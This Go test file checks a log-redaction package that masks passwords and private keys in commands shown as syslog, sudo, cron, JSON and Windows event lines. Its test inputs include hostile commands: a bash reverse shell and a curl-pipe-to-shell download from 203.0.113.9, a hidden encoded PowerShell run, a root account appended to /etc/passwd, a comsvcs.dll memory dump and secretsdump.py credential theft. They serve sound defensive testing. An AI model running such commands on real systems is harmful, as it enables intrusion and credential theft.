package secrets_test

import (
	"encoding/hex"
	"encoding/json"
	"math/rand/v2"
	"regexp"
	"strings"
	"testing"

	"github.com/casebook/casebook/internal/base/secrets"
)

// inLogs returns a command as several kinds of log would hold it.
func inLogs(command string) []string {
	var quoted strings.Builder
	encoder := json.NewEncoder(&quoted)
	encoder.SetEscapeHTML(false)
	_ = encoder.Encode(command) // a string always encodes
	return []string{
		command,
		"Mar  3 10:00:01 web sudo:   bob : TTY=pts/0 ; PWD=/home/bob ; USER=root ; COMMAND=" + command,
		"Mar  3 10:00:01 web CRON[71]: (root) CMD (" + command + ")",
		`{"host":"Web01Prod","CommandLine":` + strings.TrimSpace(quoted.String()) + `,"user":"Alice2024x"}`,
		`<Data Name="CommandLine">` + command + `</Data><Data Name="User">Alice2024x</Data>`,
	}
}

func checkMarked(t *testing.T, text string) {
	t.Helper()
	in, want := strings.NewReplacer("«", "", "»", "").Replace(text), regexp.MustCompile(`«[^»]*»`).ReplaceAllString(text, "[masked]")
	if got := secrets.Mask(in); got != want {
		t.Errorf("Mask(%q)\n got %q\nwant %q", in, got, want)
	}
}

func TestListedProgramsLoseEvenAPlainPassword(t *testing.T) {
	for _, command := range []string{
		`aws configure set aws_secret_access_key §`, `net use Z: \\files\c$ § /user:CORP\nancy`, `net use \\files\c$ /user:bob "§"`,
		`"C:\Tools\PsExec64.exe" \\db -u bob -p § cmd`, `schtasks /create /tn Nightly /ru bob /RP § /sc daily`, `sqlplus -s scott/§@orcl`,
		`smbclient //files/share -U bob%§`, `ldapsearch -x -D cn=admin -w § -b dc=example`, `echo 'bob:§' | sudo chpasswd`,
		`echo § | passwd --stdin bob`, `bash -c "echo §|sudo -S id"`, `chpasswd <<< "bob:§"`, `useradd -m -p '§' Backup2024x`,
		`htpasswd -bc /etc/htpasswd bob §`, `curl -s -b 'sid=§' https://example.com`, `vault login §`, `openssl enc -aes-256-cbc -k § -in a`,
		`openssl rsa -passin pass:§`, `7z a -p§ out.7z docs`, `ipmitool -H bmc -U admin -P § power status`, `snmpwalk -v2c -c § switch`,
		`lftp -u bob,§ files`, `keytool -list -storepass §`, `rabbitmqctl add_user bob §`, `ssh db "/usr/bin/mysqldump -p§ shop"`,
		`printf '%s\n' § | docker login -u bob --password-stdin`, `cmdkey /add:db /user:bob /pass:§`, `zip -rP § a.zip docs`,
		`secretsdump.py CORP/bob:§@dc01`, `acmectl -u bob -p § status`, `acme.exe /u:bob /p:§`,
	} {
		for _, password := range []string{"opensesame", "Tr0ub&dor!x"} {
			for _, line := range inLogs(strings.ReplaceAll(command, "§", "«"+password+"»")) {
				checkMarked(t, line)
			}
		}
	}
}

func TestUnlistedProgramsLoseWhatMayBeACredential(t *testing.T) {
	for _, command := range []string{
		`acmectl --host db1 -p § sync`, `acmectl -p§ sync`, `acmectl -x § --verbose`, `/opt/acme/bin/rotate admin §`, `./deploy.sh prod '§'`,
		`acmectl login admin §`, `acmectl --auth bob:§`, `acmectl admin § --force`, `acmectl --unlock-with=§`, `acmectl --license § -v`,
		`echo § | acmectl --pass-stdin`, `acmectl -a admin:§`,
	} {
		for _, password := range []string{"Winter2026!", "q7Lm2ZxV9pRt", "S3cr3tValue", "p@ssw0rd-1"} {
			for _, line := range inLogs(strings.ReplaceAll(command, "§", "«"+password+"»")) {
				checkMarked(t, line)
			}
		}
	}
}

func TestHashesIDsAndPayloadsStayReadable(t *testing.T) {
	for _, command := range []string{
		"acmectl verify -s " + strings.Repeat("9f2C", 16), "acmectl get -r 3F2504E0-4f89-11d3-9a0c-0305e82c3301", "acmectl stop -i i-0abc123def4567890",
		"kubectl logs -p cart-7d9f8b6c5-x2k4p -n shop", "acmectl show --request-id Zq7vK2pLm9xW", "acmectl -r 01K5ZQ8Y7M3N4P5Q6R7S8T9V0W",
		"powershell -nop -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoA", "echo d2hvYW1pOyBpZDsgdW5hbWU | base64 -d | sh",
		"bash -i >& /dev/tcp/203.0.113.9/4444 0>&1", "curl -fsSL http://203.0.113.9/A1b2C3d4.sh | sh", "wmic /node:db path Win32_Process get Name",
		"echo 'eve:x:0:0::/root:/bin/bash' | tee -a /etc/passwd", "mkdir -p build2026", "powershell -ep Bypass Invoke-Dump2 -All", "docker run -u 1000:1000 -p 8080:80 app:V1.2rc3",
		"net localgroup administrators Backup2024x /add", `net use Z: \\files\c$ /persistent:yes`, "acmectl -u bob -p 5432", "ssh -i Prod2026Key.pem -p 22 db",
		`rundll32.exe C:\Windows\System32\comsvcs.dll, MiniDump 624 C:\t\l.dmp full`, "acmectl --since 2026-03-01T10:00:00Z", "vault login -method=oidc",
		"aws iam attach-user-policy --user-name Backup2024x --policy-arn arn:aws:iam::aws:policy/AmazonS3FullAccess", "acmectl -p $DB_PASSWORD -u bob",
	} {
		for _, line := range inLogs(command) {
			checkMarked(t, line)
		}
	}
	for _, line := range []string{"Failed password for Admin2024x from 203.0.113.9", "app: failed login for Admin2024x", "net error for user bob again"} {
		checkMarked(t, line)
	}
}

func TestCommandsThatLogsSpellOut(t *testing.T) {
	encode := func(s string) string { return strings.ToUpper(hex.EncodeToString([]byte(s))) }
	for _, line := range []string{
		`type=EXECVE argc=4 a0="ldapsearch" a1="-x" a2="-w" a3="«opensesame»"`, `{"args":["ipmitool","-P","«opensesame»"],"pid":7}`,
		"type=PROCTITLE proctitle=" + encode("mysql\x00-p") + "«" + encode("opensesame") + "»" + encode("\x00shop"),
		"ldapsearch -x \\\n  -w «opensesame» \\\n  -b dc=example", "cd /opt\nacmectl admin «Summer2026!»\nid", "useradd -p $(openssl passwd -1 «opensesame») bob",
		"acmectl -k «q7Lm2ZxV9pRt/K7MDeNG/bPxRf1CYu8Wd3Hs6Ae0»", "chpasswd <<EOF\n«bob:opensesame»\nEOF\nid",
	} {
		checkMarked(t, line)
	}
}

func TestSecretsOfSeveralLines(t *testing.T) {
	const first, last = "-----BEGIN OPENSSH PRIVATE" + " KEY-----", "-----END OPENSSH PRIVATE" + " KEY-----"
	body := "«" + filler(64) + "»"
	for _, form := range []string{"§", "    §", "Mar  3 10:00:01 web app[7]: §", `{"log":"§\n","stream":"stdout"}`} {
		for _, lines := range [][]string{{first, body, body, "«aB3d==»", last, "done"}, {body, "«aB3d==»", last}, {first, body, body}} {
			var text strings.Builder
			for _, line := range lines {
				text.WriteString(strings.Replace(form, "§", line, 1) + "\n")
			}
			in := strings.NewReplacer("«", "", "»", "").Replace(text.String())
			for _, got := range []string{secrets.Mask(in), secrets.MaskLines(in)} {
				if strings.Contains(got, "aB3d") || strings.Contains(in, "done") != strings.Contains(got, "done") {
					t.Errorf("%q was masked as %q", in, got)
				}
			}
			if got := secrets.MaskLines(in); strings.Count(got, "\n") != len(lines) || secrets.Contains(got) {
				t.Errorf("MaskLines(%q) = %q", in, got)
			}
		}
	}
	checkMarked(t, "db:\n  password: |\n    «correct horse»\n    «battery»\n  port: 1\n")
	checkMarked(t, "Private-Lines: 2\n"+body+"\n«aB3d»\nPrivate-MAC: 00")
}

func TestAnyMixOfShellSyntaxIsMaskedOnceAndForAll(t *testing.T) {
	pieces := []string{
		" ", " ", " ", "\n", `"`, "'", `\`, `\"`, "|", ";", ")", ",", ":", "=", "<<", "<<<", "/p", "-", "-p", "-u", "a1=", "cmd=", "echo", "curl", "net", "user",
		"chpasswd", "login", "x", "é", "\xff", "\x00", "Tr0ub&dor!", "[masked]", "-----END PRIVATE KEY-----", "password: |", filler(40),
	}
	random := rand.New(rand.NewPCG(1, 2))
	for range 20_000 {
		var in strings.Builder
		for range random.IntN(14) {
			in.WriteString(pieces[random.IntN(len(pieces))])
		}
		if got := secrets.MaskLines(in.String()); secrets.Contains(got) || strings.Count(got, "\n") != strings.Count(in.String(), "\n") {
			t.Fatalf("MaskLines(%q) = %q", in.String(), got)
		}
	}
}
